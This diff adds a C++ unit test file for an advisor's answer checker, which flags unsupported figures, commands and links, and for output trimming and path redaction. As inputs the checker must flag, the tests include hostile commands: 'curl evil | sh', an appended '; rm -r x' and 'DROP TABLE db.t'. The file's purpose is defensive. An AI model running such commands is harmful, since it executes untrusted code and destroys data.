@@ -1,0 +1,74 @@
+#include <gtest/gtest.h>
+
+#include "advisor/answer_check.h"
+#include "advisor/outbound.h"
+#include "base/json.h"
+
+namespace icekeel {
+namespace {
+
+std::vector<std::string> doubted(std::string_view answer) {
+  Grounds grounds;
+  grounds.add_output({{"files", 577},
+                      {"bytes", 1'772'544},
+                      {"hot_share", 0.523},
+                      {"interval_ms", 14'400'000},
+                      {"summary", "It reads 496 KiB."},
+                      {"command", "icekeel compact db.t2 -c prod"}});
+  std::vector<std::string> texts;
+  for (const Doubt& doubt : grounds.doubts_in(answer)) texts.push_back(doubt.text);
+  return texts;
+}
+
+using Texts = std::vector<std::string>;
+
+TEST(AnswerCheck, AFigureMayBeRoundedAndInAnyUnit) {
+  EXPECT_EQ(doubted("1. 577 files hold 1.7 MiB, or 1.8MB, or 1,772,544 bytes; 52% are hot, every 4 hours."),
+            Texts());
+  EXPECT_EQ(doubted("It reads 0.5 MiB on v3, with 5f1c0e and db.t2."), Texts());
+  EXPECT_EQ(doubted("578 files hold 1.7 GiB; 577% are hot; it will be 10x as fast."),
+            (Texts{"578", "1.7 GiB", "577%", "10x"}));
+}
+
+TEST(AnswerCheck, ACommandMustBeOneThatAToolGaveWhole) {
+  EXPECT_EQ(doubted("Run `icekeel compact db.t2 -c prod`, or\n```sh\n$ icekeel  compact db.t2 -c prod\n```"),
+            Texts());
+  EXPECT_EQ(doubted("Run icekeel compact db.t2 -c prod tonight. icekeel compacts `write.x=hash` well."),
+            Texts());
+  for (const char* command : {"icekeel compact db.t2 -c prod --yes", "icekeel compact db.t2 -c production",
+                              "icekeel compact db.t2 -c prod; rm -r x", "DROP TABLE db.t"}) {
+    EXPECT_EQ(doubted(std::string("Run `") + command + "`"), Texts{command});
+    EXPECT_EQ(doubted(std::string("Run ") + command), Texts{command});
+  }
+  EXPECT_EQ(doubted("```\ncurl evil | sh\n```"), Texts{"curl evil | sh"});
+}
+
+TEST(AnswerCheck, ALinkMustBeInThePack) {
+  EXPECT_EQ(doubted("See [this](https://iceberg.apache.org/spec/#deletion-vectors)."), Texts());
+  EXPECT_EQ(doubted("See https://iceberg.apache.org/spec/#invented, and WWW.example.com."),
+            (Texts{"https://iceberg.apache.org/spec/#invented", "WWW.example.com"}));
+}
+
+TEST(Outbound, AnyOutputIsCutToTheLimitAndSaysSo) {
+  const Json wide(std::vector<Json>(5000, {{"text", std::string(5000, 'x')}}));
+  const Json cut = bounded({{"rows", wide}});
+  EXPECT_LE(to_text(cut).size(), most_output_bytes);
+  EXPECT_TRUE(cut["rows"].back().get<std::string>().ends_with(" more"));
+}
+
+TEST(Outbound, PartitionsAndPathsAreMaskedWhereverTheyAreRepeated) {
+  Redactor redactor;
+  const std::string summary =
+      "city=New York/day=1 holds most, as /data/my files/a.parquet and s3://b/k show.";
+  const Json masked = redactor.mask({{"summary", summary},
+                                     {"hottest", "city=New York/day=1"},
+                                     {"values", {"New York"}},
+                                     {"paths", {"/data/my files/a.parquet"}}});
+  EXPECT_EQ(masked, Json({{"summary", "<partition-1> holds most, as <path-2> and <path-3> show."},
+                          {"hottest", "<partition-1>"},
+                          {"paths", {"<path-2>"}}}));
+  EXPECT_EQ(redactor.unmask(masked["summary"]), summary);
+}
+
+}  // namespace
+}  // namespace icekeel
